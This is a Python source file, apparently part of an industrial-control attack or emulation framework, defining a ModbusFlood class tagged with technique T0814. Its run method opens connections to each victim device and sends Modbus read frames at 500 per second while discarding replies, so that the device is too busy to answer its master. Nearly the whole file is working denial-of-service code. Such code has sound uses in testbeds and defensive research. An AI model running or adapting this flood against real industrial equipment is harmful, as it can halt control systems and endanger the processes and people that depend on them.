"""Keep a Modbus device too busy to answer its master."""

import asyncio
from contextlib import suppress

from attacks.effects import starved
from attacks.frames import modbus_read
from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate, Stream


class ModbusFlood(Attack):
    """Send well-formed reads, without waiting for answers, faster than the device serves them."""

    label = "dos"
    technique = "T0814"

    rate: Rate = 500

    @staticmethod
    def can_target(device: Device) -> bool:
        return device.protocol == "modbus"

    async def run(self, foothold: Foothold) -> None:
        await asyncio.gather(*(self._flood(foothold, victim) for victim in foothold.victims))

    async def _flood(self, foothold: Foothold, victim: Device) -> None:
        async def discard(stream: Stream) -> None:
            with suppress(OSError):
                while True:
                    await stream.read()

        with suppress(OSError):
            async with foothold.connect(victim, foothold.port(victim)) as stream:
                discarding = asyncio.create_task(discard(stream))
                async for count in foothold.ticks(self.rate / len(foothold.victims)):
                    stream.write(modbus_read(count, 4, 0, 6))
                discarding.cancel()

    def effect(self, seen: Observations) -> Effect:
        return starved(seen)
